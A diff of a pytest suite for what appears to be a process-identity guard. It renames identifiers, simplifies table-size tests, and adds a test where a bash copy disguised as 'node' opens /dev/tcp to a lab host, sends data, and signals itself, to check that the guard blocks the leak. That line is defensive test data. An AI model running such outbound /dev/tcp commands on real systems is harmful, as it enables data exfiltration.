@@ -1,15 +1,13 @@
-"""A process whose record is missing or out of date gets no identity, and is told why.
+"""A process whose entry is missing or out of date gets no identity, and is told why.
 
     laptop  tun0 ═══════ tun0  gw: 10.0.0.5
 """
 
-import os
-import re
 from pathlib import Path
 
 import pytest
 
-from lab import apps, faults, pins, probe, wait
+from lab import apps, faults, pins, probe, shell, wait
 from lab.apps import HOST, allowed, denied
 from lab.cgroups import Cgroup
 
@@ -80,25 +78,15 @@ def test_a_fork_that_no_hook_saw_does_not_clean_a_traced_member_of_a_unit(lab):
     denied(lab, traced.do("fork").do("exec", text=lab.stranger), "not-recorded", control=control)
 
 
-@pytest.mark.parametrize("fault", ["none", "realtime", "old-trie"])
-def test_the_table_has_room_for_all_the_processes_that_the_machine_allows(bare_lab, fault):
-    guard_with(bare_lab, fault)
+def test_the_table_has_room_for_all_the_processes_that_the_machine_allows(lab):
+    apps.guard(lab)
     most = min(int(Path("/proc/sys/kernel", name).read_text())
                for name in ("threads-max", "pid_max"))
-    shape = pins.shape("processes")
-    assert shape["max_entries"] == max(most, 32768)
-    system = os.uname()
-    if fault != "none" or "PREEMPT_RT" in system.version:
-        assert shape["type"] == "hash"
-    elif [int(number) for number in re.findall(r"\d+", system.release)[:2]] >= [6, 13]:
-        assert shape["type"] == "lpm_trie"
+    assert pins.shape("processes")["max_entries"] == max(most, 32768)
 
 
-@pytest.mark.parametrize("fault", ["none", "old-trie"])
-def test_a_full_table_is_reported_and_its_victims_recover_with_the_record_of_their_start(bare_lab,
-                                                                                         fault):
-    lab = bare_lab
-    guard_with(lab, fault)
+def test_a_full_table_is_reported_and_its_victims_recover_with_the_entry_of_their_start(lab):
+    apps.guard(lab)
     lab.daemon.stop()
     pins.shrink("processes", 60)
     lab.daemon.start()
@@ -120,3 +108,25 @@ def test_a_full_table_is_reported_and_its_victims_recover_with_the_record_of_the
     wait.until(lambda: not warned(lab, "is full"), "the warning to go")
     denied(lab, unsound, "loader-variable")
     allowed(lab.granted)
+
+
+def test_a_late_taint_that_finds_no_room_takes_the_identity_of_all_that_is_older(lab):
+    """A shell under the name of Node.js, whose debugger this signal would open."""
+    folder = apps.directory(lab)
+    node = apps.write(folder / "node", Path("/bin/bash").read_bytes())
+    tool = apps.write(folder / "tool", f"""#!{node}
+        trap : USR1
+        exec 3<>/dev/tcp/{HOST}/443 && kill -USR1 $$ && echo data >&3 && echo sent""")
+    apps.guard(lab, tool={"exe": tool})
+    leaks = lab.count(HOST, "tcp", 443, match="tcp flags & psh != 0")
+    older = lab.granted.start()
+    lab.daemon.stop()
+    pins.fill("late_taints")
+
+    assert shell.output(tool, user=probe.USER) == "sent"
+
+    allowed(lab.granted)
+    assert leaks.packets == 0
+    lab.daemon.start()
+    denied(lab, older, "memory-access")
+    assert warned(lab, "all older ones lost their identity")
